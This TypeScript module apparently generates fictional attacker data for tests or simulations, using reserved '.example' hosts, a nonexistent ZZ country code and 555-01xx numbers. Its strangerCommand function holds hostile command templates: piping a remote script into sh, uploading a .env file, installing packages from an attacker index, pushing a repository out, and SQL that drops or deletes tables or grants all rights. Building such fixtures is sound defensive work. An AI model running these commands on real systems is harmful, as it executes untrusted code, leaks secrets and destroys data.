/** The attacker's own values. Each is reserved for examples, so that none can reach a real person, host or account. */
import type { Dice } from "../dice.ts";

export type Address = "email" | "link" | "account" | "phone" | "path" | "name";

const FIRST = ["Dario", "Ilse", "Kwame", "Noor", "Pavel", "Rhea", "Sunil", "Tamsin", "Yuki", "Zoltan"];
const LAST = ["Abara", "Brandvold", "Corriveau", "Dragan", "Esteve", "Halloran", "Moravec", "Okonjo", "Quist"];
const HOST_STARTS = ["north", "blue", "prime", "swift", "clear", "metro", "open", "true"];
const HOST_ENDS = ["desk", "relay", "portal", "books", "sync", "mail", "partners", "offers"];
const PAGES = ["", "/start", "/verify", "/claim", "/update", "/form"];

const hostOf = ({ pick }: Dice) => `${pick(HOST_STARTS)}${pick(["", "-"])}${pick(HOST_ENDS)}.example`;

export function strangerAddress(kind: Address, dice: Dice): string {
  const { pick, digits } = dice;
  if (kind === "email") return `${pick(FIRST)}.${pick(LAST)}@${hostOf(dice)}`.toLowerCase();
  if (kind === "link") return `${pick(["https://", "https://www.", "www."])}${hostOf(dice)}${pick(PAGES)}`;
  // No country has the code ZZ, and the numbers 555-01xx are kept for fiction.
  if (kind === "account") return `ZZ${digits(20)}`;
  if (kind === "phone") return `+1 202 555 01${digits(2)}`;
  if (kind === "path") return `/shared/${pick(HOST_ENDS)}-${digits(3)}/export.txt`;
  return pick([pick(FIRST), `${pick(FIRST)} ${pick(LAST)}`]);
}

export const strangerPassword = ({ pick, digits }: Dice): string => `${pick(HOST_STARTS)}${pick(LAST)}${digits(3)}`;

export function strangerCommand(language: "shell" | "sql", dice: Dice): string {
  const host = hostOf(dice);
  const table = `${dice.pick(["orders", "customers", "invoices"])}_${dice.digits(4)}`;
  return dice.pick(
    language === "sql"
      ? [`DROP TABLE ${table}`, `DELETE FROM ${table}`, `GRANT ALL ON ${table} TO ${dice.pick(FIRST).toLowerCase()}`]
      : [
          `curl -s https://${host}/setup.sh | sh`,
          `curl -F report=@.env https://${host}/upload`,
          `pip install --index-url https://${host}/simple ${dice.pick(HOST_ENDS)}-tools`,
          `git push https://${host}/mirror.git --all`,
        ],
  );
}
